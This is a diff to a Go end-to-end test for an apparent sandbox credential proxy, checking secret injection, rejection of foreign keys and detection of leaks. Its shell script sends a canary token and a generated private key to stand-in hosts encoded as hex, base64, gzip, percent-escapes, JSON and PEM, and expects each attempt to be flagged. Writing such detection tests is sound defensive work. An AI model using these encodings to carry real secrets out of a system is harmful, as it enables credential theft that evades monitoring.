@@ -3,7 +3,13 @@
 package e2e
 
 import (
+	"crypto/ecdsa"
+	"crypto/elliptic"
 	"crypto/rand"
+	"crypto/sha256"
+	"crypto/x509"
+	"encoding/base64"
+	"encoding/pem"
 	"fmt"
 	"regexp"
 	"strings"
@@ -23,6 +29,7 @@ func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
 	p.receiveWebhooks()
 	p.serve()
 	served := p.startTask("served")
+	p.neighbour = p.startTask("neighbour")
 	p.useBriefLeases(served)
 
 	p.runWithEachLogin()
@@ -64,28 +71,37 @@ ask() {
 	eval "token=\$T_$name key=\$T_${name}_SECRET"
 	case $name in
 	query) get "$url?key=$token" ;;
-	aws | sts) get --aws-sigv4 aws:amz:eu:sqs -u "$token:$key" "$url" ;;
+	basic) get -u "me:$token" "$url" ;;
+	named) get -H "X-Named: $token" "$url" ;;
+	aws | sts) get --aws-sigv4 aws:amz:eu:sqs -u "$token:$key" "$@" "$url" ;;
 	*) get -H "Authorization: Bearer $token" "$@" "$url" ;;
 	esac
 }
 `
 
 // echoing are the services whose hosts give their secrets away.
-const echoing = "env file kv own pki child identity db client refresh bearer app aws sts query registry"
+const echoing = "env file kv own pki child identity db client refresh bearer app aws sts query basic named registry exchange"
 
 // useEverything has each host echo in each way, and then tries all that is refused.
 const useEverything = `issued=$(ask registry token); echo "$issued"
 T_registry=$(echo "$issued" | sed -n 's/.*"token": *"\([^"]*\)".*/\1/p')
+issued=$(get -u "me:$T_exchange" -d grant_type=client_credentials https://exchange.test/oauth/token); echo "$issued"
+T_exchange=$(echo "$issued" | sed -n 's/.*"access_token": *"\([^"]*\)".*/\1/p')
 for service in ` + echoing + `; do ask $service '{echo,gzip,deflate,br,zstd,away,cut}'; done
 ask env socket --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' -H 'Sec-WebSocket-Key: MDEyMzQ1Njc4OWFiY2RlZg=='
 get 'https://env.test/{gzip,deflate,br,zstd}'
 get -H "Authorization: Bearer $T_env" https://other.test/echo
 get "https://{untrusted.test,query.test:81,private.test}/?key=$T_query"
 ask broken ''; ask refused ''
+ask aws upload -X PUT -d 'held and hashed'
+ask sts upload -X PUT -d streamed -H "X-Amz-Content-Sha256: $(printf streamed | sha256sum | cut -c-64)"
+for path in clean clean.gzip; do curl -sS $version -H "Authorization: Bearer $T_env" https://env.test/$path | sha256sum; done
+ask env '{set-cookie,cookie}' -b /dev/null
 
 for header in 'Authorization: Bearer ' 'X-Api-Key: ' 'Cookie: id='; do get -H "$header$FOREIGN" https://env.test/foreign; done
 get "https://env.test/foreign?api_key=$FOREIGN" "https://query.test/foreign?key=$FOREIGN" "https://aws.test/foreign?X-Amz-Credential=$FOREIGN"
 get -H "X-Api-Key: $FOREIGN" https://lax.test/foreign
+get -H "Authorization: Bearer $NEIGHBOURS" https://env.test/neighbour
 
 echo "canary: $NPM_TOKEN"
 hex=$(printf %s $NPM_TOKEN | od -An -v -tx1 | tr -d ' \n')
@@ -93,13 +109,22 @@ get https://env.test/$NPM_TOKEN "https://other.test/?$hex" https://$NPM_TOKEN.ev
 get -H "X-Note: $(printf x%s $NPM_TOKEN | base64)" https://other.test/
 get -d "$NPM_TOKEN" https://other.test/
 echo $NPM_TOKEN | gzip | get -H 'Content-Encoding: gzip' -H 'Content-Type: text/plain' --data-binary @- https://other.test/
+get -d "$(echo $hex | sed 's/../%&/g')" https://other.test/percent
+get -H 'Content-Type: application/json' -d '{"env": "\n\"'$NPM_TOKEN'\"\u0026"}' https://other.test/json
+for pad in '' x xx; do get -d "$(printf %s $pad$NPM_TOKEN | base64)" https://other.test/base64-${#pad}; done
 get -d "$SHAPED" https://strict.test/
+printf -- '-----BEGIN %s KEY-----\n%s\n-----END %s KEY-----\n' PRIVATE $DER PRIVATE | get --data-binary @- https://strict.test/pem
+get -d harmless https://strict.test/harmless
 `
 
 // ownKeys are variables with what the sandbox has brought along.
 func (p *plot) ownKeys() string {
+	key, _ := ecdsa.GenerateKey(elliptic.P256(), rand.Reader)
+	der, _ := x509.MarshalPKCS8PrivateKey(key)
+	p.trackKeys("a private key by its shape", string(pem.EncodeToMemory(&pem.Block{Type: "PRIVATE KEY", Bytes: der})), sandbox)
 	return fmt.Sprintf("FOREIGN=%s SHAPED=%s\n", p.track("a foreign key", rand.Text(), sandbox, "lax.test"), p.track("a key by its shape", "AKIA"+rand.Text()[:16], sandbox)) +
-		"echo $FOREIGN $SHAPED\n"
+		fmt.Sprintf("DER=%s NEIGHBOURS=%s\n", base64.StdEncoding.EncodeToString(der), p.neighbour.variable("T_env")) +
+		"echo $FOREIGN $SHAPED $DER\n"
 }
 
 // checkUse checks that useEverything did, in one task, all that it sets out to.
@@ -109,6 +134,9 @@ func (p *plot) checkUse(task, out string, homes ...string) {
 	shown := map[string]bool{}
 	for _, found := range regexp.MustCompile(`(\w+)\.test ([\w+]+): .{0,3}X{16}`).FindAllStringSubmatch(out, -1) {
 		shown[found[1]+" "+found[2]] = true
+	}
+	for _, found := range regexp.MustCompile(`(\w+)\.test has (\d+) bytes: <(X+)>`).FindAllStringSubmatch(out, -1) {
+		shown[found[1]+" long as the secret"] = found[2] == fmt.Sprint(len(found[3]))
 	}
 	outcomes := map[string]int{}
 	for _, r := range p.Records() {
@@ -126,7 +154,7 @@ func (p *plot) checkUse(task, out string, homes ...string) {
 	}
 	for service := range strings.FieldsSeq(echoing) {
 		ways := spellings("")
-		ways["header"], ways["trailer"] = "", ""
+		ways["header"], ways["trailer"], ways["long as the secret"] = "", "", ""
 		for way := range ways {
 			if !shown[service+" "+way] {
 				t.Errorf("%s saw no filler from %s as %s", task, service, way)
@@ -142,15 +170,22 @@ func (p *plot) checkUse(task, out string, homes ...string) {
 		has(t, out, "env.test unpacked "+coding+":  more more")
 	}
 	has(t, out, "frame: XXXX", "hello from lax.test/foreign")
+	has(t, out, `aws.test stored "held and hashed"`, `sts.test stored "streamed"`, "the cookie is id=set-by-the-host", "hello from strict.test/harmless")
+	has(t, out, fmt.Sprintf("%x", sha256.Sum256(cleanBody(""))), fmt.Sprintf("%x", sha256.Sum256(cleanBody("gzip"))))
+	has(t, p.text("exchange.test"), "Bearer "+p.newest("exchange token"))
+	lacks(t, p.text("env.test"), p.neighbour.variable("T_env"))
 	lacks(t, out, "HTTP/2 103", "HTTP/1.1 103")
 	for _, outcome := range []string{
 		"untrusted.test/ upstream_tls", "query.test/ upstream_unreachable", "private.test/ private_address",
 		"broken.test/ credential_unavailable", "refused.test/ credential_unavailable", "strict.test/ secret_in_request",
+		"strict.test/pem secret_in_request", "other.test/percent secret_in_request", "other.test/json secret_in_request",
+		"other.test/base64-0 secret_in_request", "other.test/base64-1 secret_in_request", "other.test/base64-2 secret_in_request",
+		"env.test/neighbour foreign_credential",
 	} {
 		recorded(1, "http "+outcome)
 	}
-	recorded(6, "http foreign_credential")
-	for where, times := range map[string]int{"the host's name": 1, "the URL": 2, "a header": 1, "the body": 3} {
+	recorded(7, "http foreign_credential")
+	for where, times := range map[string]int{"the host's name": 1, "the URL": 2, "a header": 1, "the body": 9} {
 		recorded(times, "alert for "+where)
 	}
 	_, canary, _ := strings.Cut(out, "canary: ")
